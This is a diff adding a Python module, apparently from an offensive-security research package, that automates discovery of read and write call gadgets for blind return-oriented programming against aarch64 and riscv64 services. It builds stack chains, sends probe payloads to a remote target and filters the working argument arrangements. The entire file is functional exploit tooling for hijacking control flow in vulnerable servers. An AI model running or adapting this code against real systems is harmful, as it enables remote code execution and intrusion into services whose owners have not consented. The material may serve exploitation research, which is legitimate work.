@@ -1,0 +1,144 @@
+"""Calls `read` or `write` through a gadget that was never seen.
+
+Compilers leave no `pop` of an argument register on aarch64 and riscv64. But a function that calls
+in a loop keeps its arguments where the stack decides them: in saved registers, which its own
+epilogue loads, or without optimization in its frame. So the middle of such a function, entered
+three times in a row, is a whole call: the first turn sets the frame pointer, the second loads the
+registers or calls, and the third calls. A turn with nonsense in its arguments fails, and returns.
+"""
+
+from collections.abc import Callable, Sequence
+from dataclasses import dataclass, replace
+from functools import cache
+from itertools import permutations
+from typing import Literal, NamedTuple, TypeAlias
+
+from rewritelab.attacks.blind.hijack import Frame, Hijack
+
+Role: TypeAlias = Literal["descriptor", "data", "size", "-"]
+
+SMALLEST_FRAME = 4
+"""Three arguments and a return address."""
+
+_TURNS = 3
+_ARGUMENTS: tuple[Role, ...] = ("descriptor", "data", "size")
+_PROOF = b"<proof!>"
+_BUFFER_DISTANCE = 1024
+
+
+@dataclass(frozen=True)
+class Gadget:
+    address: int
+    frame: Frame
+    roles: tuple[Role, ...]
+    """Of the words between the first turn's return address and the second's."""
+    framed: bool
+    """Whether the arguments are in a frame, and not in saved registers."""
+
+
+class Call(NamedTuple):
+    gadget: Gadget
+    descriptor: int
+    data: int
+    size: int
+
+
+def buffer_of(hijack: Hijack) -> int:
+    """Stack that nothing else uses."""
+    return hijack.filler + _BUFFER_DISTANCE
+
+
+def chain_of(hijack: Hijack, calls: Sequence[Call]) -> list[int]:
+    """It ends in a crash."""
+    chain = [0] * _length(calls)  # an idle turn has a size of 0, and so consumes no input
+    entry = moved = 0
+    for gadget, descriptor, data, size in calls:
+        first = moved + gadget.frame.return_slot
+        second = first + gadget.frame.size
+        third = second + gadget.frame.size
+        chain[entry] = chain[first] = chain[second] = gadget.address
+        chain[first - 1] = hijack.address_of(second - 1) + hijack.isa.frame_pointer_bias
+        chain[third - 1] = hijack.filler
+        # An int is the lower half. The upper one keeps descriptor 0 from passing for a number.
+        values = {"descriptor": 1 << 32 | descriptor, "data": data, "size": size}
+        chain[first + 1 : second] = [values.get(role, hijack.filler) for role in gadget.roles]
+        entry, moved = third, moved + _TURNS * gadget.frame.size
+    return chain
+
+
+def try_writing(hijack: Hijack, address: int, frame: Frame) -> Gadget | None:
+    """One probe tries every arrangement of the arguments. If it gets text, each is tried alone."""
+
+    def payload(gadgets: Sequence[Gadget]) -> bytes:
+        proof = hijack.address_of(_length([Call(gadget, 0, 0, 0) for gadget in gadgets]))
+        chain = chain_of(hijack, [Call(gadget, 1, proof, len(_PROOF)) for gadget in gadgets])
+        return hijack.payload([*chain, int.from_bytes(_PROOF, "little")])
+
+    # Framed ones first: to code that has a frame, the others are fatal.
+    gadgets = [*_arrangements(address, frame, True), *_arrangements(address, frame, False)]
+    if not hijack.target.probe(payload(gadgets)).text or hijack.speaks(address):
+        return None
+
+    def works(gadget: Gadget) -> bool:
+        """Twice in a row, so that it cannot depend on what the worker left in the registers."""
+        return hijack.target.probe(payload([gadget, gadget])).text == 2 * _PROOF
+
+    return _single_out(gadgets, works)
+
+
+def try_reading(hijack: Hijack, address: int, frame: Frame, writer: Gadget) -> Gadget | None:
+    """The same, with the writer to show whether what the connection said has arrived."""
+    buffer, twice = buffer_of(hijack), 2 * _PROOF
+
+    def payload(gadgets: Sequence[Gadget]) -> bytes:
+        calls = [Call(gadget, 0, buffer, len(_PROOF)) for gadget in gadgets]
+        return hijack.payload(chain_of(hijack, [*calls, Call(writer, 1, buffer, len(twice))]))
+
+    gadgets = _arrangements(address, frame, writer.framed)
+    # Wrong arrangements may read some of it, to other places.
+    if _PROOF not in hijack.target.probe(payload(gadgets), _PROOF * len(gadgets)).text:
+        return None
+
+    def works(gadget: Gadget) -> bool:
+        arrived = hijack.target.probe(payload([gadget]), twice).text
+        return arrived.startswith(_PROOF) and arrived != twice
+
+    return _single_out(gadgets, works)
+
+
+def _single_out(gadgets: Sequence[Gadget], works: Callable[[Gadget], bool]) -> Gadget | None:
+    """The arrangement that works, without its idle words.
+
+    Each argument must matter exactly once. Otherwise the call worked by luck, with a value left in
+    a register or a sum that 0 does not change, and would fail with other arguments.
+    """
+    gadget = next(filter(works, gadgets), None)
+    if gadget is None:
+        return None
+    for n in range(len(gadget.roles)):
+        simpler = replace(gadget, roles=(*gadget.roles[:n], "-", *gadget.roles[n + 1 :]))
+        if simpler != gadget and works(simpler):
+            gadget = simpler
+    return gadget if all(gadget.roles.count(role) == 1 for role in _ARGUMENTS) else None
+
+
+def _length(calls: Sequence[Call]) -> int:
+    moved = sum(_TURNS * call.gadget.frame.size for call in calls)
+    return moved + max(call.gadget.frame.return_slot for call in calls)
+
+
+def _arrangements(address: int, frame: Frame, framed: bool) -> list[Gadget]:
+    return [Gadget(address, frame, roles, framed) for roles in _roles(frame.size - 1, framed)]
+
+
+@cache
+def _roles(words: int, framed: bool) -> list[tuple[Role, ...]]:
+    """Repeating patterns, which are far fewer than the ways to pick three words."""
+    units = [*permutations(_ARGUMENTS)]
+    if not framed:
+        # Saved registers that serve other ends may lie between the three.
+        units += permutations((*_ARGUMENTS, "-"))
+    patterns = [(unit * words)[:words] for unit in units]
+    if framed:
+        patterns = [(*pattern[:-1], "-") for pattern in patterns]  # the saved frame pointer
+    return [pattern for pattern in dict.fromkeys(patterns) if set(_ARGUMENTS) <= set(pattern)]
